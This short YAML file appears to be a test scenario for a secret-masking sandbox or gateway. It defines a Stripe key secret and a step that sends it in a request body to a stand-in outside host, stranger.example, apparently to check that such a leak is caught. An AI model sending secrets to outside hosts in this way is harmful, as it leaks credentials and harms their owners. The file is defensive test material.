# A real key that the inside can still read.
secrets: {key: stripe-key}
scenarios:
  - name: it lies in a file that is not masked
    steps:
      - {enclosure: {}}
      - {gateway: {url: "https://stranger.example/", body: "from-another-project=${key}"}}
